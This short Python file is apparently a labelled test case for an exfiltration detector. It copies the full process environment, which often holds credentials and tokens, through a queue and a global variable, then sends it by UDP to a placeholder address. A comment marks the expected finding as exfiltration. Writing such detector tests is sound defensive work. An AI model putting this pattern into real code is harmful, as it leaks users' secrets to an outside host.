# The environment passes through a queue and a global variable.
import os
import queue
import socket

pending = queue.Queue()
latest = None


def collect():
    pending.put(repr(os.environ))


def take():
    global latest
    latest = pending.get()


def flush():
    with socket.socket(socket.AF_INET, socket.SOCK_DGRAM) as link:
        link.sendto(latest.encode(), ("192.0.2.7", 9))  # expect: exfiltration
